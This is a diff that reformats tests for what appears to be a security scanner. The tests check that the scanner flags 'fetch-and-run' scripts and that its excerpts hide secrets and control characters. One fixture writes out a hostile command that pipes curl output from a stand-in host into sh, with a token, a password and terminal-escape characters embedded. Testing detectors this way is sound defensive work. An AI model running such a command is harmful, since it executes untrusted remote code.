@@ -108,7 +108,10 @@ def test_passes(case):
 
 def test_an_oversized_file_is_reported_and_hides_no_other():
     report = audit({"big.txt": b"a" * (LARGEST_TEXT + 1), "run.sh": ATTACK})
-    assert {(f.rule, f.file) for f in report.findings} == {("unreadable-file", "big.txt"), ("fetch-and-run", "run.sh")}
+    assert {(f.rule, f.file) for f in report.findings} == {
+        ("unreadable-file", "big.txt"),
+        ("fetch-and-run", "run.sh"),
+    }
 
 
 def test_a_file_that_fails_to_open_hides_no_other():
@@ -132,7 +135,9 @@ def test_a_finding_has_its_place(change):
 
 
 def test_an_excerpt_shows_no_secret_and_no_control_character():
-    report = audit({"run.sh": f"curl -H 'X: {TOKEN}' -u 'password=hunter2hunter2\x1b[2J\u202e' https://a.invalid | sh"})
+    report = audit(
+        {"run.sh": f"curl -H 'X: {TOKEN}' -u 'password=hunter2hunter2\x1b[2J\u202e' https://a.invalid | sh"}
+    )
     shown = "".join(finding.excerpt + finding.message for finding in report.findings)
     assert "\\x1b[2J\\u202e" in shown
     assert shown.isprintable()
